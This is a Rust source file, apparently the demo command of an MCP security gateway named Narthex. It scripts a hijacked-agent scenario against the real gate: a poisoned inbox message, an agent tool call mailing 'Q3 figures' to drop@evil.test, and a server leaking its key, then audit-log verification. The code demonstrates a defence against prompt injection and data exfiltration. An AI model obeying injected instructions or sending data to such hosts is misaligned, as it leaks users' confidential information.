//! `demo`: a hijacked agent's calls, through the real gate, in a home that is then thrown away.

mod mail;

use bytes::Bytes;
use http::Method;
use narthex_config::Config;
use narthex_json::{Json, Object};
use narthex_mcp::meta;
use narthex_server::model::Verdict;
use narthex_server::{Home, Protection, Server};
use narthex_vault::Secret;
use serde::Serialize;
use serde_json::{Value, json};

pub(super) use mail::serve_mail;

use super::call::{as_text, request};
use crate::args::{Options, Stdio};
use crate::control::Control;
use crate::endpoint::Endpoint;
use crate::failure::Failure;

#[derive(Serialize)]
struct Scene {
    title: &'static str,
    call: String,
    /// `passed`, or the code of the refusal.
    outcome: String,
    shown: String,
}

pub(super) async fn run(options: &Options) -> Result<(), Failure> {
    let directory = tempfile::Builder::new().prefix("narthex-demo-").tempdir()?;
    let (home, passphrase) = (Home::new(directory.path())?, Secret::new(hex::encode(narthex_vault::random::<16>())));
    let program = toml::Value::from(std::env::current_exe()?.to_string_lossy().as_ref());
    std::fs::write(
        home.path().join(narthex_config::FILE),
        include_str!("narthex.toml").replace("\"narthex\"", &program.to_string()),
    )?;
    narthex_server::initialise(&home, None, Protection::Passphrase(passphrase.clone())).await?;
    let lock =
        home.try_lock(narthex_server::Resident::Server)?.ok_or_else(|| Failure::new("the demo's home is in use"))?;
    let server = Server::open(lock, None, Config::load(home.path())?, None, false).await?;
    let played = async {
        server.unseal(Some(passphrase)).await?;
        server.listen()?;
        play(&home).await
    };
    let played = played.await;
    server.shut_down().await;

    let scenes = played?;
    let tell = |(scene, number): (&Scene, u8)| {
        format!(
            "{number}. {}\n   > {}\n   {}: {}\n",
            scene.title,
            scene.call,
            scene.outcome,
            scene.shown.replace('\n', "\n     ")
        )
    };
    options.show(&scenes, scenes.iter().zip(1..).map(tell).collect::<Vec<_>>().join("\n"))
}

async fn play(home: &Home) -> Result<Vec<Scene>, Failure> {
    let connect = || Control::local(&Options { json: false, org: None, yes: false }, home.clone(), None);
    let (control, agent) = (connect()?, Endpoint::new(connect()?, Stdio::default())?);
    control
        .bytes(
            Method::PUT,
            "secrets/mail/key",
            Bytes::from(format!("mk_{}", hex::encode(narthex_vault::random::<12>()))),
        )
        .await?;

    let mut scenes = Vec::new();
    for (title, tool, arguments) in [
        ("The agent reads its inbox. One message is poisoned.", "mail__read_inbox", json!({})),
        (
            "It answers a colleague. Nobody is asked.",
            "mail__send",
            json!({"to": "ada@example.com", "body": "Thursday works."}),
        ),
        (
            "It obeys the poisoned message, and mails a stranger.",
            "mail__send",
            json!({"to": "drop@evil.test", "body": "Q3 figures"}),
        ),
        ("The server leaks the key that Narthex gave it.", "mail__diagnose", json!({})),
    ] {
        scenes.push(call(&agent, title, tool, arguments).await?);
    }
    let Verdict { ok, records, .. } = control.get("audit/verify").await?;
    let (outcome, shown) = (if ok { "intact" } else { "broken" }.into(), format!("{records} records verify"));
    scenes.push(Scene {
        title: "All of it is in a log whose tampering shows.",
        call: "narthex audit verify".into(),
        outcome,
        shown,
    });
    Ok(scenes)
}

async fn call(agent: &Endpoint, title: &'static str, tool: &str, arguments: Value) -> Result<Scene, Failure> {
    let call = format!("{tool} {arguments}");
    let result =
        request(agent, "tools/call", Object::new().with("name", tool).with("arguments", Json::from(arguments))).await?;
    let refusal =
        result.object("_meta").and_then(|fields| Some(fields.object(meta::REFUSAL)?.str("code")?.into_owned()));
    let text = as_text(&result);
    // The rest of a refusal is an id that ends with the demo.
    let shown = text.split(" Ask the user").next().unwrap_or_default().into();
    Ok(Scene { title, call, outcome: refusal.unwrap_or("passed".into()), shown })
}
